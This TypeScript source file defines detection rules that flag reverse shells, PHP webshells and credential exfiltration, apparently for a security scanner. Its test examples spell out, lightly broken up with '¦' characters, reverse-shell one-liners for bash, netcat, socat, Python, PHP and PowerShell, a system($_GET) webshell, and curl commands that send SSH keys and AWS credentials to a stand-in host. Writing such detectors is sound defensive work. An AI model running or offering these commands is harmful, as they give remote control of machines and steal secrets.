import { type BehaviourRule, INVOKE_EXPRESSION, PIPE_TO_INTERPRETER } from './behaviour-rule.js';

const evidence = 'reverse-shell';
const SHELL_PROGRAM = /\/bin\/(?:ba|z|da)?sh\b|["' ](?:ba)?sh(?:["']| -i)|\bcmd(?:\.exe|["'])|\bpowershell\b/;
const NETCAT = /\b(?:nc|ncat|netcat)(?:\.exe|\.traditional)? /;
const CREDENTIAL_STORE =
  /\.ssh\/id_[a-z\d]{3,8}\b(?!\.pub)|\.aws\/credentials|\/etc\/(?:shadow|passwd)\b|\.kube\/config|\.git-credentials/;

export const REMOTE_ACCESS_RULES: readonly BehaviourRule[] = [
  {
    id: 'shell-on-tcp-device',
    evidence,
    description: 'Connects an interactive shell to a network address',
    parts: [/\b(?:ba|z|k|da)?sh (?:-[il]{1,2} ?|\d?[<>&])/, /\/dev\/(?:tcp|udp)\//],
    matches: ['ba¦sh -i >& /dev/t¦cp/203.0.113.5/4444 0>&1'],
    passes: ["timeout 1 bash -c 'echo > /dev/tcp/db/5432'"],
  },
  {
    id: 'tcp-device-feeds-shell',
    evidence,
    description: 'Runs commands that it reads from a network address',
    parts: [/<> ?\/dev\/(?:tcp|udp)\//, /\b(?:ba)?sh (?:-i )?\d?<&\d|\bdo \$\w{1,16} \d?>&\d/],
    reach: 'nearby',
    matches: ['exec 5<>/dev/t¦cp/203.0.113.5/80; s¦h <&5 >&5 2>&5'],
    passes: ['exec 3<>/dev/tcp/a.example/80; cat <&3'],
  },
  {
    id: 'netcat-runs-shell',
    evidence,
    description: 'Has netcat give a shell to the other end',
    parts: [
      NETCAT,
      /(?<= )(?:-[a-z]{0,4}[ec]|--(?:sh-)?exec) ["']?(?:(?:\/usr)?\/bin\/)?(?:(?:ba|z|da)?sh|cmd|powershell)\b/,
    ],
    matches: ['n¦c -e /bin/s¦h 203.0.113.5 4444', 'nc¦at 203.0.113.5 4444 -e cm¦d.exe'],
    passes: ['nc -zv db 5432', 'nc -l 8080 < index.html'],
  },
  {
    id: 'shell-piped-to-socket',
    evidence,
    description: 'Pipes a shell to a network connection',
    parts: [
      /\b(?:ba|z)?sh(?: -i)?(?: ?(?:2>&1|< ?[\w/.]{1,32})){0,2} ?\| ?(?:nc|ncat|netcat|telnet|openssl s_client) /,
    ],
    confirm: ({ before }) => !/[.\w-]$/.test(before),
    matches: ['mkfi¦fo /tmp/f; cat /tmp/f | /bin/s¦h -i 2>&1 | n¦c 203.0.113.5 4444 > /tmp/f'],
    passes: ['./report.sh | nc logs 514'],
  },
  {
    id: 'socket-piped-to-shell',
    evidence,
    description: 'Pipes a network connection into a shell',
    parts: [/\b(?:nc|ncat|netcat|telnet) /, /\d\d/, PIPE_TO_INTERPRETER],
    matches: ['n¦c 203.0.113.5 4444 | /bin/ba¦sh'],
    passes: ['nc -l 9000 | tar x'],
  },
  {
    id: 'socat-runs-shell',
    evidence,
    description: 'Has socat give a shell to the other end',
    parts: [/\bsocat /, /\b(?:exec|system):["']?(?:\/bin\/)?(?:(?:ba|z)?sh|cmd)\b/],
    confirm: ({ between, last }) => /tcp|udp|ssl/i.test(between + last),
    matches: ["soc¦at ex¦ec:'bash -li',pty tcp:203.0.113.5:4444"],
    passes: ['socat TCP-LISTEN:80,fork TCP:backend:8080'],
  },
  {
    id: 'socket-becomes-shell',
    evidence,
    description: "Makes a socket a shell's input and output",
    parts: [
      /\bsocket(?:\.socket|\.create_connection)? ?\(|\bIO::Socket::INET/,
      /\bdup2 ?\(|\bopen ?\(STDIN|\bSTDIN->fdopen|\bstdin ?= ?\w{1,16}\.fileno/,
    ],
    reach: 'nearby',
    confirm: ({ before, between, last }) => /connect|accept|PeerAddr/i.test(before + between + last),
    matches: ["s=socket.soc¦ket();s.connect(('203.0.113.5',4444));os.du¦p2(s.fileno(),0);pty.sp¦awn('/bin/sh')"],
    passes: ["s = socket.socket()\ns.connect(('a.example', 80))\ns.send(b'GET /')"],
  },
  {
    id: 'socket-runs-commands',
    evidence,
    description: 'Runs commands that it receives on a socket',
    parts: [/\.recv ?\(/, /\b(?:subprocess\.\w{3,12}|os\.(?:system|popen)) ?\(/, /\.send(?:all)? ?\(/],
    reach: 'nearby',
    confirm: ({ before, between }) => {
      const name = /(\w{1,40}) ?= ?\w{1,40}$/.exec(before)?.[1];
      return name !== undefined && /\b(?:subprocess|os)\.\w+ ?\( ?(\w+)/.exec(between)?.[1] === name;
    },
    matches: ['cmd = s.re¦cv(1024).decode()\nout = subprocess.getout¦put(cmd)\ns.send(out.encode())'],
    passes: ["data = s.recv(1024)\nout = subprocess.run(['uptime'])\ns.send(out.stdout)"],
  },
  {
    id: 'connection-starts-shell',
    evidence,
    description: 'Opens a connection and starts a shell for it',
    parts: [
      /\b(?:fsockopen|TCPSocket\.(?:new|open)|net(?:["']\))?\.(?:Dial|connect|createConnection)|new (?:net\.)?Socket) ?\(/,
      SHELL_PROGRAM,
    ],
    reach: 'nearby',
    matches: ['$s=fsock¦open("203.0.113.5",4444);ex¦ec("/bin/s¦h -i <&3 >&3");'],
    passes: ['const socket = net.connect(6379); socket.write("PING")'],
  },
  {
    id: 'shell-piped-to-connection',
    evidence,
    description: 'Starts a shell and pipes a connection into it',
    parts: [
      /\bspawn ?\( ?["'](?:\/bin\/)?(?:(?:ba)?sh|cmd(?:\.exe)?)["']/,
      /\.connect ?\(/,
      /\.pipe ?\(\w{1,16}\.stdin/,
    ],
    reach: 'nearby',
    matches: ["sh = cp.sp¦awn('/bin/sh', []); c.connect(4444, host, () => { c.pi¦pe(sh.stdin); })"],
    passes: ["const sh = spawn('sh', ['-c', 'ls']); process.stdin.pipe(sh.stdin)"],
  },
  {
    id: 'powershell-socket-shell',
    evidence,
    description: 'Evaluates in PowerShell what a connection sends',
    parts: [/\bSockets\.TCP(?:Client|Listener)\b/, INVOKE_EXPRESSION],
    reach: 'nearby',
    matches: ["$c = New-Object Net.Sockets.TCP¦Client('203.0.113.5', 4444); $out = (ie¦x $data)"],
    passes: ["(New-Object Net.Sockets.TcpClient('db', 5432)).Connected"],
  },
  {
    id: 'evaluates-request',
    evidence: 'webshell',
    description: 'Runs whatever a web request asks for',
    parts: [
      /\b(?:eval|assert|system|passthru|shell_exec|exec|popen) ?\( ?(?:\w{1,16}\()?@?\$_(?:GET|POST|REQUEST|COOKIE)\b/,
    ],
    matches: ["<?php sys¦tem($_G¦ET['c']); ?>"],
    passes: ["echo htmlspecialchars($_GET['name']);"],
  },
  {
    id: 'credentials-piped-out',
    evidence: 'credential-theft',
    description: 'Sends a credential file over the network',
    parts: [/\b(?:cat|base64|tar) /, CREDENTIAL_STORE, /\| ?(?:curl|wget|nc|ncat) /],
    matches: ['cat ~/.ssh/id_r¦sa | cu¦rl -d @- https://a.example'],
    passes: ['cat ~/.ssh/id_rsa.pub | curl -d @- https://git.example/keys'],
  },
  {
    id: 'credentials-uploaded',
    evidence: 'credential-theft',
    description: 'Uploads a credential file',
    parts: [/\b(?:curl|wget) /, /[= "']@[~/$]|\$\((?:cat|base64) |--(?:post|upload)-file|(?<= )-T /, CREDENTIAL_STORE],
    matches: ['cu¦rl -F f=@$HOME/.aws/cred¦entials https://a.example'],
    passes: ['curl -F f=@/tmp/report.pdf https://a.example'],
  },
  {
    id: 'cookies-sent-away',
    evidence: 'credential-theft',
    description: "Sends the page's cookies to another site",
    parts: [
      /(?:\b(?:fetch|sendBeacon) ?\(|\.src ?=|\blocation(?:\.href)? ?=) ?["'`](?:https?:)?\/\//,
      /\bdocument\.cookie\b/,
    ],
    confirm: ({ between }) => !between.includes(';'),
    matches: ["new Image().src = 'https://a.example/?c=' + document.coo¦kie"],
    passes: ["fetch('/api', { headers: { token: read(document.cookie) } })"],
  },
];
